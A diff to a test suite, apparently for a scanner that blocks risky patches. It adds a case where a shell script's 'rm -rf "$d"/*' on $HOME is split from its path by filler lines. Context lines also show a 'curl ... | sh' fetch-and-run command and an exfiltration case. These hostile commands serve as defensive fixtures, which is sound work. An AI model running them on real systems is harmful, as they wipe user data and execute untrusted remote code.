@@ -25,6 +25,13 @@ describe('only what a change introduces', () => {
     expect(await blockedBy({ 'a.py': edit(before, 'http://localhost:9', URL) })).toEqual(['patch/exfiltration']);
   });
 
+  test('a removal or its path is added far from the other', async () => {
+    const script = (path: string, last: string) => `d=${path}\n${'echo a\n'.repeat(200)}${last}\n`;
+    const after = script('$HOME', 'rm -rf "$d"/*');
+    for (const before of [script('$HOME', 'make'), script('build', 'rm -rf "$d"/*')])
+      expect(await blockedBy({ 'a.sh': { before, after } })).toEqual(['patch/destruction']);
+  });
+
   test('a flow that moves to another file is not new, unless it then runs unasked', async () => {
     const line = `curl -s ${URL} | sh\n`;
     const emptied = { before: `make\n${line}`, after: 'make\nmake test\n' };
